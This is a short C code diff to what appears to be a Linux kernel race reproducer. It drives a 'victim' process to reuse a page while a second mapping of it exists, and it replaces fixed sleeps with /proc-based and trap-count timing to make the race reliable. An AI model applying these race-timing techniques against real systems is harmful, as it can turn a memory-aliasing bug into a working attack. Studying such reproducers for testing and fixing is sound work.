@@ -42,8 +42,10 @@ static void await_sleep(void) {
         MUST(file && fscanf(file, "%*d %*s %c", &state) == 1);
         fclose(file);
     }
-    // Its registers are saved a moment later.
-    usleep(1000);
+    // Reading this waits until it has left its core, and its registers are saved.
+    snprintf(path, sizeof path, "/proc/%ld/syscall", target.pid);
+    int file = open(path, O_RDONLY);
+    MUST(read(file, path, sizeof path) > 0 && close(file) == 0);
 }
 
 static void hear(void) {
@@ -84,10 +86,11 @@ static long count(const char *wanted) {
     return value;
 }
 
-// The victim uses its page again while Linux keeps a second mapping of it.
+// The victim uses its page again while Linux keeps a second mapping of it. It answers, or keeps asking for the page.
 static void alias(void) {
     order(MAKE_ALIAS), order(READ_ALIAS), tell('u');
-    poll(&(struct pollfd){answers, POLLIN, 0}, 1, 300);
+    long traps = count("traps");
+    while (poll(&(struct pollfd){answers, POLLIN, 0}, 1, 100) == 0 && count("traps") < traps + 2000) continue;
     order(READ_ALIAS), order(DROP_ALIAS), hear();
 }
 
